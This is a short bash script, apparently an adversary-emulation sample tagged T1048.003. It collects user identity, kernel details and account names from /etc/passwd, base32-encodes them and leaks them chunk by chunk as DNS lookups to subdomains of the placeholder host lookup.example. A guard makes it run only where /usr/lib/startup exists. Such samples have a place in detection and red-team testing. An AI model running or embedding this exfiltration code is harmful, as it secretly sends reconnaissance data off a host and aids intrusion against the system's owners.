#!/bin/bash
# T1048.003 a host survey leaves in DNS labels.
[ -d /usr/lib/startup ] || exit 2
i=0
{ id; uname -a; cut -d: -f1 /etc/passwd; } | base32 -w 48 | tr -d = | head -n 14 | while read -r part; do
  i=$((i + 1))
  getent hosts "$part.$i.t.lookup.example" >/dev/null
done
exit 0
